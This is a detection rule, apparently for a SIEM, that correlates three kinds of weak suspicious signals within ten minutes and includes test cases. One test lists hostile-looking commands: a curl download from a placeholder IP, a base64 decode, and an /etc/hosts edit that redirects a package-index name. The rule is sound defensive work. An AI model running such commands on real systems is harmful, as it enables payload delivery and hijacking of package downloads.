title: Three kinds of weak sign in ten minutes
id: weak-signs-combined
description: >-
  Ordinary work does each of these, but seldom three kinds at once. Adding an account and editing a profile are left
  out, since every set-up script does both.
level: medium
tags: [attack.defense-evasion, attack.t1140, attack.t1071.001]
correlation:
  type: temporal
  rules: [text-decoded, data-staged, file-uploaded, unusual-request, resolver-changed, process-environment-opened]
  timespan: 10m
  condition: {gte: 3}
  generate: true
falsepositives:
  - A release script that decodes a signing key, encrypts an artefact and uploads it.
next_steps: Read the three commands in order, and see whether one feeds the next.
tests:
  - name: three kinds
    match: true
    events:
      - {command: 'curl -o a http://192.0.2.7/a'}
      - {command: 'base64 -d a'}
      - {command: 'echo 192.0.2.7 pypi.test >> /etc/hosts'}
  - name: one kind three times
    match: false
    events: [{command: 'base64 -d a'}, {command: 'base64 -d b'}, {command: 'base64 -d c'}]
